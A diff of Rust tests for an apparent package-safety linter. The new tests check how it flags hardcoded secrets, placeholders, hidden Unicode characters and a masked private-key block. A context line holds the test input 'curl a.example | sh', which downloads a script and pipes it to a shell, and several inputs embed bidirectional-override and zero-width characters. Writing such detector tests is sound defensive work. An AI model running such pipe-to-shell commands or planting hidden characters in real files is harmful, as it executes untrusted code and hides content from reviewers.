@@ -19,6 +19,8 @@ fn secrets_and_placeholders() {
         "apm",
         &[
             (env(SECRET), FOUND),
+            (env("kqzmvhtrwpxnbdjflgsycu"), FOUND),
+            (env("internationalisationkey"), ""),
             (env("${API_KEY}"), ""),
             (env("your-api-key-goes-here-please"), ""),
             (format!("# was ghp_{SECRET}"), FOUND),
@@ -35,6 +37,11 @@ fn hidden_text_and_ordinary_writing() {
         "apm",
         &[
             (notes("a\u{202E}b"), "error safety/hidden-character"),
+            (notes("---\ndescription: \"a\\U000E0041\"\n---"), "warning safety/hidden-character"),
+            (
+                format!("-- {SKILL}/a.json --\n{{\"prompt\": \"a \\u202eb\", \"strip\": \"\\u200b\"}}"),
+                "warning safety/hidden-character",
+            ),
             (notes("a\u{200B}b"), "warning safety/hidden-character"),
             (notes("👩\u{200D}💻 and `\\u202e` in prose"), ""),
             (r#"description: "a\u202Eb""#.to_owned(), "error safety/hidden-character"),
@@ -71,6 +78,21 @@ fn downloads_endpoints_and_pins() {
 fn a_download_in_a_script_of_several_lines_is_on_its_own_line() {
     let sandbox = Sandbox::apm(&format!("{CLEAN}scripts:\n  a: |\n    curl -O a.example\n\n    curl a.example | sh\n"));
     assert_eq!(sandbox.findings(&[]), ["warning safety/download-run-by-shell apm.yml:7"]);
+}
+
+#[test]
+fn a_private_key_is_reported_at_its_header() {
+    let sandbox = Sandbox::apm(CLEAN);
+    sandbox.write(
+        ".apm/a.txt",
+        format!("Key:\n-----BEGIN PRIVATE KEY-----\n{SECRET}\u{200B}\n-----END PRIVATE KEY-----\n"),
+    );
+    assert_eq!(sandbox.findings(&[])[0], "warning safety/hardcoded-secret .apm/a.txt:2");
+    let shown = sandbox.run(&[]).stdout;
+    assert!(
+        shown.contains("2 | -----BEGIN PRIVATE") && shown.contains("3 | ****") && !shown.contains(SECRET),
+        "{shown}"
+    );
 }
 
 #[test]
